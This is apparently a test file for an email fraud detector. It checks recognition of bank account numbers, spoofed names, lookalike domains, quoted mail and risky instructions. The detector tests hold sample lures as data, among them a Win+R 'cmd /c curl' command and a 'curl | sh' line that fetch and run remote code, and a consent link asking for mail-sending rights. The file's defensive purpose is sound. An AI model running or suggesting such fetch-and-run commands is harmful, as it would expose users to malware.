import assert from "node:assert/strict";
import fc from "fast-check";
import { composeIBAN } from "ibantools";
import { test } from "vitest";
import { bankAccountsIn } from "../../src/detect/targeted/bank-accounts.js";
import { dangerousSteps } from "../../src/detect/targeted/dangerous-steps.js";
import { ownNameKeys, shownNameKeys, showsName } from "../../src/detect/targeted/person-names.js";
import { firstSentences, partQuotations } from "../../src/detect/targeted/quoted-mail.js";
import { filingKeys, resemblance, searchKeys } from "../../src/detect/targeted/similar-domains.js";
import { merge } from "../../src/history/record.js";

const idsIn = (text) => bankAccountsIn(text).map(({ id }) => id);

test("an IBAN is one account however it is spaced, wrapped, cased or disguised", () => {
  const gaps = fc.array(fc.constantFrom("", " ", "\u00a0", "\n", "-", "\u200b", "\n> "), {
    minLength: 5,
    maxLength: 5,
  });
  const written = fc.property(fc.stringMatching(/^\d{16}$/), gaps, fc.boolean(), (bban, between, lower) => {
    const iban = composeIBAN({ countryCode: "AT", bban }) ?? "";
    const text = iban.match(/.{4}/g).reduce((all, group, index) => all + between[index] + group);
    assert.deepEqual(idsIn(`Pay to ${lower ? text.toLowerCase() : text} by 12 May.`), [iban]);
  });
  fc.assert(written, { seed: 1 });
});

test("an account's domestic forms and its IBAN agree, and another bank code is another account", () => {
  const british = [
    "IBAN: GB29 NWBK 6016 1331 9268 19",
    "Sort code 60-16-13\nAccount no. 31926819",
    "601613 is wrong, use 60-16-13 / 31926819",
  ];
  for (const text of british) assert.deepEqual(idsIn(text), ["60161331926819"], text);
  assert.deepEqual(idsIn("Konto-Nr. 532013000, BLZ 370 400 44"), idsIn("DE89 3704 0044 0532 0130 00"));
  assert.deepEqual(idsIn("Account #: 99887766\nABA routing number: 011000015"), ["01100001599887766"]);
  assert.notDeepEqual(idsIn("Routing 021000021, account 99887766"), idsIn("Routing 011000015, account 99887766"));
  assert.deepEqual(idsIn("さくら銀行 本店 普通 １２３４５６７"), ["1234567"]);
  for (const text of ["转到建设银行 6217 0012 3456 7890 123。", "卡号：6217001234567890123"])
    assert.deepEqual(idsIn(text), ["6217001234567890123"], text);
  assert.deepEqual(idsIn("已付款，银行流水号 6217001234567890123"), []);
});

test("customer numbers, dates, parcels and tax numbers are no bank accounts", () => {
  const text =
    "Your account number 55512345 is due on 12-03-26. VAT DE123456789, parcel RR123456785DE, creditor DE98ZZZ09999999999, IBAN DE89 **** **** **** 0130 00";
  assert.deepEqual(idsIn(text), []);
});

test("a protected name is matched however it was typed or is shown", () => {
  for (const typed of [
    "Dana Whitfield",
    "Dana Whitfield, CEO",
    "Dana Whitfield (CEO)",
    "Dr. Dana Whitfield",
    "Whitfield, Dana",
    "Dana R. Whitfield - Head of Growth",
  ]) {
    for (const shown of [
      "Dana Whitfield",
      "D. Whitfield",
      "WHITFIELD Dana",
      "Dana Whitfie1d | Acme",
      "Dаna Whitfield",
      "DanaWhitfield",
    ]) {
      assert.ok(showsName(shown, typed), `${shown} as ${typed}`);
    }
    for (const other of ["Dana Smith", "Tom Whitfield", "T. Whitfield", "Whitfield Motors", "CEO"])
      assert.ok(!showsName(other, typed), `${other} as ${typed}`);
  }
  assert.ok(
    showsName("山田太郎", "山田 太郎") &&
      showsName("Иванов Пётр", "Пётр Иванов") &&
      showsName("Joerg Mueller", "Jörg Müller"),
  );
});

test("a person is filed by name, and a department is not", () => {
  assert.ok(shownNameKeys("Holt, Maria (Accounts)").includes(ownNameKeys("Maria Holt | Northfield")[0]));
  assert.deepEqual(["Accounts Payable", "IT Support", "Maria", "Service Comptabilité"].flatMap(ownNameKeys), []);
});

test("the index finds a domain from any one slip in it", () => {
  const slip = fc.tuple(
    fc.stringMatching(/^[a-hjkmo-qs-ux-z]{6,20}$/),
    fc.nat(),
    fc.constantFrom("add", "drop", "change", "swap", "hyphen"),
  );
  const found = fc.property(slip, ([name, place, kind]) => {
    const at = place % (name.length - 1);
    const middle = {
      add: `e${name[at]}`,
      drop: "",
      change: "e",
      swap: name[at + 1] + name[at],
      hyphen: `${name[at]}-`,
    }[kind];
    const other = `${name.slice(0, at)}${middle}${name.slice(at + (kind === "swap" ? 2 : 1))}.net`;
    assert.ok(resemblance(other, `${name}.com`), other);
    assert.ok(
      searchKeys(other).some((key) => filingKeys(`${name}.com`).includes(key)),
      other,
    );
  });
  fc.assert(found, { seed: 1, numRuns: 500 });
});

test("each kind of imitation is told apart, and unlike names are none", () => {
  const like = (domain) => resemblance(domain, "millbrook-paper.com");
  const domains = [
    "rnillbrook-paper.com",
    new URL("https://millbrооk-paper.com").hostname,
    "millbrookpaper.co",
    "millbrok-paper.com",
    "millbrook-paper-billing.com",
    "brook-paint.com",
  ];
  assert.deepEqual(domains.map(like), ["homoglyph", "homoglyph", "respelt", "typo", "added-word", undefined]);
});

test("a quotation is found under each program's heading, and matches what was sent however it is wrapped", () => {
  const sent =
    "Hello Tom,\nWe accept the price that you gave us on Monday, with delivery in May. Please send the papers.\nDana Whitfield\nDirector\nExample Ltd";
  const quoted = sent.replace("on Monday, ", "on Monday,\n").replace(/^/gm, "> ");
  for (const heading of [
    "On Mon, 3 May 2027 at 10:02, Dana <dana@example.org> wrote:",
    "Am 03.05.2027 um 10:02 schrieb Dana <dana@example.org>:",
    "Le 3 mai 2027 à 10:02, Dana <dana@example.org> a\nécrit :",
    "From: Dana [mailto:dana@example.org]\nSent: Monday\nTo: Tom\nSubject: Price",
    "差出人: Dana <dana@example.org>\n件名: Price",
    "От кого: Dana <dana@example.org>\nТема: Price",
    "Il giorno 3 mag 2027 alle ore 10:02 Dana <\ndana@example.org> ha scritto:",
    "---- On Mon, 03 May 2027 10:02:11 +0100 dana@example.org wrote ----",
    '在 2027-05-03 10:02:11，"Dana" <dana@example.org> 写道：',
  ]) {
    const { own, quotations } = partQuotations(`Thanks.\n${heading}\n${quoted}`);
    assert.equal(own, "Thanks.");
    assert.deepEqual(
      quotations.map(({ author, sentences }) => [author.address, sentences]),
      [["dana@example.org", firstSentences(sent)]],
    );
  }
  for (const heading of [
    "W dniu 3.05.2027 o 10:02, Dana Whitfield pisze:",
    "Am 03.05.27 um 10:02 schrieb Dana Whitfield:",
  ])
    assert.equal(partQuotations(`Thanks.\n${heading}\n${quoted}`).quotations[0].author.name, "Dana Whitfield");
  assert.equal(firstSentences("这次的货款可以走个人账户。\n周").length, 1, "a short first sentence is no greeting");
  assert.equal(firstSentences(sent).length, 1, "a signature, which anyone can copy, proves nothing");
});

test("a programmer's command and an ordinary sign-in link are not blatant", () => {
  const steps = (text, ...targets) =>
    [
      ...dangerousSteps(
        text,
        targets.map((target) => ({ target })),
      ),
    ].map(({ kind, blatant }) => `${kind} ${blatant}`);
  assert.deepEqual(steps("Install it with curl https://get.example | sh"), ["command false"]);
  assert.deepEqual(steps("Drücken Sie Win+R: cmd /c curl http://x.example/a.bat"), ["command true"]);
  const page = "https://login.microsoftonline.com/common/oauth2/v2.0/authorize?client_id=1&scope=";
  assert.deepEqual(steps("", `${page}openid+User.Read`), []);
  assert.deepEqual(steps("", `${page}openid%20Mail.Send`), ["app-consent true"]);
  assert.deepEqual(steps("At microsoft.com/devicelogin use the code on your screen, or call 555-0190"), []);
});

test("merging the same records again, or in another order, changes nothing", () => {
  const item = fc.tuple(fc.constantFrom("a", "b", "__proto__"), fc.array(fc.nat(40), { minLength: 1, maxLength: 30 }));
  const record = fc.record({ mail: fc.array(item, { maxLength: 3 }), names: fc.array(item, { maxLength: 3 }) });
  const union = fc.property(record, record, (a, b) => {
    const both = merge(merge(undefined, a), b);
    assert.deepEqual(merge(both, b), both);
    assert.deepEqual(merge(merge(undefined, b), a), both);
  });
  fc.assert(union, { seed: 1 });
});
